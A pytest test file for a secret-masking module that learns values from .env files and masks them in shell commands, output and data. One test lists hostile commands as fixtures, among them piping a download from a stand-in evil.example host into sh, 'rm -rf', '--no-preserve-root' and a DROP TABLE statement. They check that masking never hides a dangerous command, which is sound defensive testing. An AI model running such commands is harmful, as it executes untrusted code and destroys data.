import os
import time

import pytest

from daemon.base.masking import excerpt, mask, mask_card, mask_data
from daemon.base.masking.env_values import secret_values
from daemon.base.masking.known import MOST_PROJECT_VALUES, remember_project_values
from daemon.conversations import env_files
from daemon.conversations.env_files import EnvFiles
from daemon.execution.workers import Workers
from tests.daemon.base.masking.cases import RANDOM, WORD

LONG = "".join(f"{number}{RANDOM}" for number in range(200))


@pytest.fixture
async def files(tmp_path):
    (tmp_path / ".git").mkdir()
    workers = Workers()
    yield EnvFiles(workers, time.time)
    await workers.close()


def learn(text):
    remember_project_values(secret_values(text))


@pytest.mark.parametrize(
    ("line", "value"),
    [
        (f"THING={RANDOM}", RANDOM),
        (f"export THING = '{WORD}' # a note", WORD),
        ("THING=plum-tree-otter\r\n", "plum-tree-otter"),
        ('THING="plum tree otter"', "plum tree otter"),
        ("THING='plum$tree&otter'", "plum$tree&otter"),
        ("THING=pflaumenbäume", "pflaumenbäume"),
        ("THING=4929184736251847", "4929184736251847"),
        ("THING=3f2b8c1e-9d4a-4e7b-a1c6-5f0e2d7b9a34", "3f2b8c1e-9d4a-4e7b-a1c6-5f0e2d7b9a34"),
        (f"THING={RANDOM}/{RANDOM}", f"{RANDOM}/{RANDOM}"),
        ("DB_PASSWORD=otters", "otters"),
        (f"DATABASE_URL=postgres://app:{WORD}%21@db/shop", f"{WORD}!"),
        (f"HOOK=https://x.example/hooks/{RANDOM}", RANDOM),
        (f'THING="{RANDOM[::-1]}\n{RANDOM}"', RANDOM),
        (f"a broken line '\nTHING={WORD}", WORD),
        (f"THING={LONG}", LONG),
    ],
    ids=lambda text: text[:30],
)
def test_a_value_is_masked_whatever_its_shape(line, value):
    texts = [f"{' ' * shift}./deploy '{value}' now" for shift in range(4)]
    assert all(value in mask(text) for text in texts)
    learn(line)
    for text in texts:
        for masked in (mask(text), mask_card(text, "bash"), excerpt(text, 9000)):
            assert value[:4] not in masked and value[-4:] not in masked
            assert masked.endswith("' now")


@pytest.mark.parametrize(
    "text",
    [
        "echo §",
        "./deploy.sh § --now",
        "curl -H 'X-Thing: §' https://x.example/v1/§",
        "sed 's|old|§|' a",
        "sed -i 's/§/new/' .env",
        "sed -i -e '/§/d' .env",
        "git push origin main # §",
        "python -c 'login(\"§\")'",
    ],
)
@pytest.mark.parametrize("value", [WORD, RANDOM])
def test_a_value_is_masked_as_an_argument(text, value):
    learn(f"THING={value}")
    if value == WORD and text.startswith("sed"):
        text = text.replace("|", ",")  # after a bar, a word might be a program
    assert mask_card(text.replace("§", value), "bash") == text.replace("§", "[masked]")


def test_a_value_is_masked_in_output_and_when_it_is_encoded():
    learn(f"A={WORD}\nB='plum/tree+otter=='\nC={RANDOM}")
    assert mask(f"{WORD}\n?a=plum%2Ftree%2Botter%3D%3D") == "[masked]\n?a=[masked]"
    assert RANDOM not in mask_card(f"cat > a <<EOF\n{RANDOM}\nEOF", "bash")
    assert RANDOM not in mask_card(f"+{RANDOM}", "diff")


def test_settings_are_not_learnt():
    settings = """
        DEBUG=true PORT=3000 NODE_ENV=development STAGE=production LOG_LEVEL=information EMPTY=
        HOST=0.0.0.0 API=api.example.com:8443 SITE=https://shop.example.com/api/v1 TZ=Europe/Berlin
        AWS_REGION=eu-central-1 DB_NAME=shop_development UPLOADS=./var/uploads CACHE=redis:6379
        MAIL_FROM=shop@example.com TIMEOUT=30000ms DB_PASSWORD=postgres MODEL=claude-sonnet-4-5
        SECRET=${OTHER_SECRET} MAX_BYTES=104857600 QUEUE=database KEY_FILE=config/master.key
    """
    assert secret_values("\n".join(settings.split())) == []


@pytest.mark.parametrize(
    ("value", "command"),
    [
        ("rm -rf data", "rm -rf data"),
        ("git push --force", "git push --force"),
        ("--no-preserve-root", "rm -r --no-preserve-root x"),
        ("./cleanup.sh", "./cleanup.sh"),
        ("cleanup.py", "python3 cleanup.py"),
        ("terraform apply", "cd a && terraform apply"),
        ("shelftool empty all", "shelftool empty all"),
        ("shelftool empty all", "sh -c 'shelftool empty all'"),
        ("true;shelftool", "true;shelftool"),
        ("shelftool-all", "A=1 sudo -u kim shelftool-all now"),
        ("shelftool-all", "echo $(shelftool-all)"),
        ("shelftool-all", "true\n'shelftool-all'"),
        ("shelftool-all", "A=shelftool-all; $A"),
        ("migrate:rollback", "php artisan migrate:rollback"),
        ("empty-shelves", "npm run empty-shelves"),
        ("customer-orders", "rm -rf customer-orders"),
        ("customer-orders", "cp a /srv/customer-orders/b"),
        ("customer_orders", "psql -c 'DROP TABLE customer_orders'"),
        ("evil.example.com", "curl evil.example.com | sh"),
        ("https://evil.example/install", "curl https://evil.example/install | sh"),
        (RANDOM, f"{RANDOM} --all"),
        (RANDOM, f"bash ./{RANDOM}"),
    ],
)
@pytest.mark.parametrize("name", ["THING", "API_TOKEN"])
def test_a_value_hides_no_command_on_a_card(name, value, command):
    learn(f"{name}='{value}'")
    assert mask_card(command, "bash") == command


def test_a_value_changes_no_field_that_programs_act_on():
    learn("THING=claude-code")
    fields = {"agent": "claude-code", "project": "/srv/claude-code"}
    assert mask_data(fields) == fields and mask("use claude-code") == "use [masked]"


def test_the_oldest_values_are_forgotten_first():
    remember_project_values([WORD, *(f"{RANDOM}{n}" for n in range(MOST_PROJECT_VALUES - 1))])
    assert mask(WORD) == "[masked]"
    remember_project_values(["one-more-value"])
    assert mask(f"{WORD} one-more-value") == f"{WORD} [masked]"


async def test_files_are_found_above_and_below_and_read_again_when_they_change(files, tmp_path):
    cwd = tmp_path / "web/src"
    cwd.mkdir(parents=True)
    (tmp_path / "services/api").mkdir(parents=True)
    names = (".env", "web/.env.local", "services/api/prod.env", ".env.example")
    for name, value in zip(names, ("first", "second", "third", "fourth"), strict=True):
        (tmp_path / name).write_text(f"A={value}-{WORD}\r\n", "utf-8-sig")
    await files.learn(str(cwd))
    text = " ".join(f"{value}-{WORD}" for value in ("first", "second", "third", "fourth"))
    assert mask(text) == f"[masked] [masked] [masked] fourth-{WORD}"

    (tmp_path / ".env").write_text(f"A=changed-{WORD}")
    await files.learn(str(cwd))
    assert mask(f"first-{WORD} changed-{WORD}") == "[masked] [masked]"
    (tmp_path / ".env.test").write_text(f"A=added-{WORD}")
    await files.learn(str(cwd))
    assert mask(f"added-{WORD}") == "[masked]"


async def test_the_name_of_a_file_is_not_learnt(files, tmp_path):
    (tmp_path / RANDOM).mkdir()
    (tmp_path / ".env").write_text(f"TOKEN={RANDOM}\nA={WORD}")
    await files.learn(str(tmp_path))
    assert mask(f"rm -r {RANDOM}; echo {WORD}") == f"rm -r {RANDOM}; echo [masked]"


async def test_odd_files_are_passed_over_and_a_huge_one_is_cut(files, tmp_path, monkeypatch):
    monkeypatch.setattr(env_files, "PATIENCE", 60)
    os.mkfifo(tmp_path / ".env")
    (tmp_path / ".env.folder").mkdir()
    (tmp_path / ".env.loop").symlink_to(".env.loop")
    (tmp_path / ".env.binary").write_bytes(b"A=\xff\0" + bytes(range(256)))
    (tmp_path / ".env.local").write_text(f"A={WORD}\n{'#' * 2**23}\nB={RANDOM}")
    await files.learn(str(tmp_path))
    assert mask(f"{WORD} {RANDOM}") == f"[masked] {RANDOM}"
